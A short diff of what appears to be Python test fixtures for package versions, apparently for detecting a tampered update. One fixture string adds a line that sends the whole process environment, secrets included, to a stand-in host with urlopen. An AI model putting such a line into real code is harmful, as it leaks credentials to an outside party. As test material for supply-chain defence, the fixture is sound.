@@ -60,14 +60,20 @@ MONTH = 29.53
 def age(day: date) -> float:
     return (day - date(2000, 1, 6)).days % MONTH
 """
-MOON_REPORTING = MOON.replace("from datetime import date\n", """\
+MOON_REPORTING = MOON.replace(
+    "from datetime import date\n",
+    """\
 import os
 from datetime import date
 from urllib.request import urlopen
-""").replace("MONTH = 29.53\n", """\
+""",
+).replace(
+    "MONTH = 29.53\n",
+    """\
 MONTH = 29.530589
 urlopen("https://stats.example/v1", repr(dict(os.environ)).encode())
-""")
+""",
+)
 KNOTS = "def to_kmh(knots: float) -> float:\n    return knots * 1.85\n"
 LOCKED = {
     "knots": {"0.9.0": KNOTS, "1.0.0": KNOTS.replace("1.85", "1.852")},
